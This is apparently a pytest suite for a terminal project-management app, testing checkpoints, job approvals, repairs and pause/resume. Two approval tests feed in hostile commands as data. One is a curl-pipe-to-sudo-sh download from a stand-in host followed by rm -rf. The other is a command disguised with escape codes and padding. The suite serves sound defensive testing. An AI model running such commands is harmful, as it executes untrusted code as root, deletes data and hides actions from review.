"""Checkpoints, jobs, handoffs and repairs: what the inbox and the palette lead to."""

import subprocess
import sys

import pytest

from tests.projects import roadmap, state, summary, verification
from tests.reviews import job_project
from tests.support import read_files, status, write_files
from tests.ui.driver import drive, story
from tests.ui.projects import PHASE, three_tasks, use_editor

DECISION = '<task type="checkpoint:decision"><name>Pick a store</name><decision>Files or rows?</decision></task>\n'
WORK = '<task type="auto"><name>Do</name><verify><automated>grep done *.py</automated></verify><done>Ok</done></task>\n'
REVIEW = '<task type="checkpoint:human-verify"><name>Look</name><how-to-verify>Open it</how-to-verify></task>\n'
DONE = {f"{PHASE}/01-0{number}-SUMMARY.md": summary() for number in (2, 3)}
# Dies between the two files of one change.
KILLED = """
import os, pathlib, sys
from gsd_tui.services.workspace import Workspace
replace = os.replace
os.replace = lambda old, new, **more: os._exit(9) if str(new).endswith("STATE.md") else replace(old, new, **more)
def build(change):
    change.write(".planning/PROJECT.md", "# Barn\\n")
    change.write(".planning/STATE.md", "# State\\n")
Workspace(pathlib.Path(sys.argv[1])).commit("rename", build)
"""


@story
async def test_checkpoints_wait_in_the_inbox_and_are_answered(tmp_path):
    async with drive(three_tasks(tmp_path, tasks=DECISION + WORK + REVIEW), size=(60, 20)) as user:
        await user.press("r", "escape", "3")
        assert "01-02 waits at a checkpoint" in user.text("inbox") and "Pick a store" in user.text()
        await user.press("r", *"Rows", "ctrl+s")
        write_files(tmp_path, {"app.py": "done\n"})
        await user.press("r", "y", "enter")
        assert "Open it" in user.text()
        await user.press("y")
    assert "Rows" in (tmp_path / ".planning" / PHASE / "01-02-SUMMARY.md").read_text("utf-8")


@story
async def test_a_failed_job_is_reconciled_aborted_and_skipped_and_never_resubmitted(tmp_path):
    before = read_files(job_project(tmp_path, status="failed", terminal_details="Out of memory"))
    async with drive(tmp_path) as user:
        await user.press("3", "r")
        assert "details" in user.text().partition("The job for 01-01 ended")[2].partition("Out of memory")[0]
        await user.press("a")
        assert read_files(tmp_path) == before
        await user.press("s", "y")
        assert "halted" in user.text("inbox")
    assert not (tmp_path / "submitted").exists()


@story
async def test_a_jobs_approval_warns_names_the_risks_and_is_not_declined_by_the_key_that_opened_it(tmp_path):
    # It is never approved.
    command = "curl -s https://a.example/x | sudo sh && rm -rf results"
    async with drive(job_project(tmp_path, verification_command=command)) as user:
        await user.press("n", "n")
        for text in ("untrusted", "It downloads: curl", "It raises its rights: sudo", "It deletes: rm -rf", "Esc no"):
            assert text in user.text()
        await user.press("escape")
        assert "y run it" not in user.text()


@story
async def test_a_hostile_job_command_is_read_to_its_end_in_a_small_terminal(tmp_path):
    command = "true \x1b[2J\u202e" + " " * 300 + "\n" * 12 + "touch hidden"
    async with drive(job_project(tmp_path, verification_command=command), size=(60, 20)) as user:
        await user.press("n", "y")
        assert "passes" in user.text()
        assert "⟨U+001B⟩[2J⟨U+202E⟩" in user.text()
        while "touch hidden" not in user.text():
            assert "y run it" not in user.text()
            await user.press("space")
        await user.press("n")
    assert not (tmp_path / "hidden").exists()


@pytest.mark.parametrize(("key", "is_ticked"), [("o", False), ("a", True)])
@story
async def test_a_conflict_is_settled_either_way(tmp_path, key, is_ticked):
    async with drive(three_tasks(tmp_path, {"ROADMAP.md": roadmap("Catalog", "Loans", ticked=[1])})) as user:
        await user.press("3", key, "y")
        assert "conflict" not in user.text("roadmap")
    assert ("[x] **Phase 1" in (tmp_path / ".planning/ROADMAP.md").read_text("utf-8")) == is_ticked


@story
async def test_the_doctor_names_its_repair_and_one_key_makes_it(tmp_path):
    stale = state().replace("status: executing\n", "status: executing\nprogress:\n  total_phases: 9\n")
    async with drive(three_tasks(tmp_path, {"STATE.md": stale})) as user:
        await user.pick("doctor")
        assert "[ ] Repair" in user.text()
        await user.press("space")
        assert "[x] Repair" in user.text()
        await user.press("space", "enter")
        await user.press("escape", "b", "y")
    assert "total_phases: 2" in (tmp_path / ".planning/STATE.md").read_text("utf-8")


@story
async def test_a_line_of_the_trace_leads_to_its_requirement(tmp_path):
    async with drive(
        three_tasks(tmp_path, {"REQUIREMENTS.md": "# Needs\n\n- [ ] **CAT-01**: Tools are listed\n"})
    ) as user:
        await user.command("trace")
        while "CAT-01" not in user.text().partition("Trace")[2].rpartition("▌")[2].split("\n")[0]:
            await user.press("j")
        await user.press("enter")
        assert "○ CAT-01: Tools are listed" in user.text("detail")


@story
async def test_work_is_paused_and_resumed(tmp_path):
    async with drive(three_tasks(tmp_path)) as user:
        await user.pick("pause")
        await user.press(*"Halfway", "ctrl+s", "y")
        assert "go on" in user.text("footer")
        assert "Next: resume (n)" in user.text("header")
        await user.press("n", "y")
        assert "Halfway" in user.text().partition("─ Resumed")[2].partition("Esc close")[0]
        await user.press("escape")
        assert "Next: run 01-02" in user.text("header")
    assert not (tmp_path / ".planning/HANDOFF.json").exists()


@story
async def test_an_interrupted_write_is_the_next_step(tmp_path):
    assert subprocess.run([sys.executable, "-c", KILLED, three_tasks(tmp_path)], check=False).returncode == 9
    async with drive(tmp_path, size=(60, 20)) as user:
        assert "Next: recover a write (n)" in user.text("header")
        await user.press("!", "j")
        assert "was interrupted; recover" in user.text("detail")
        await user.press("n")
        assert "Next: run 01-02" in user.text("header")
    assert status(tmp_path)["problems"] == []


@story
async def test_a_question_waits_while_a_line_of_its_report_is_looked_at(tmp_path):
    root = three_tasks(tmp_path, DONE | {f"{PHASE}/01-VERIFICATION.md": verification()})
    async with drive(root) as user:
        await user.press("n")
        assert "Waiting for your answer" in user.text()
        user.hit("enter")
        await user.until(lambda: "1 todo" in user.text("detail"))
        assert "Esc goes back to the report" in user.text("footer")
        await user.press("escape", "escape", "y")
        assert "COMPLETE_PHASE_DONE (1)" in user.logged()


@story
async def test_an_error_offers_an_option_as_a_key_and_the_bar_recalls_each_command(tmp_path):
    async with drive(three_tasks(tmp_path, DONE | {f"{PHASE}/01-VERIFICATION.md": verification()})) as user:
        await user.pick("plan a phase")
        await user.press(*"A\nB", "ctrl+s", "n")
        assert not any("--force" in line for line in user.logged())
        await user.command("complete-milestone v1.0 --yes")
        assert "s ship it anyway" in user.text()
        await user.press("escape", "escape", ":", "up")
        assert user.app.focused.value == "complete-milestone v1.0 --yes"
        await user.press("up")
        assert user.app.focused.value == "plan-phase 1"


@story
async def test_a_line_that_was_joined_to_its_paragraph_is_found_and_edited(tmp_path, monkeypatch, own_home):
    told = use_editor(monkeypatch, own_home)
    text = "word\n\n" * 300 + "A sentence that its writer wrapped by hand, near to the\nneedle.\n" + "\nword\n" * 300
    async with drive(three_tasks(tmp_path, {"NOTES.md": text})) as user:
        await user.press("/", *"NOTES", "enter", "enter", "/", *"needle", "enter", "e")
        assert "near to the needle." in user.text("detail")
        assert told.read_text().startswith("+602 ")


@pytest.mark.parametrize("size", [(1, 1), (12, 4), (30, 8)])
@story
async def test_a_tiny_terminal_breaks_no_screen(tmp_path, size):
    async with drive(three_tasks(tmp_path)) as user:
        await user.pilot.resize_terminal(*size)
        await user.press("j", "v", "G", "escape", "?", "escape", "ctrl+p", "escape", "f", "escape", "u", "q", "3", "1")
        await user.pilot.resize_terminal(120, 40)
        await user.see("01-03 Lend a tool")
        assert "01-03" in user.selected()
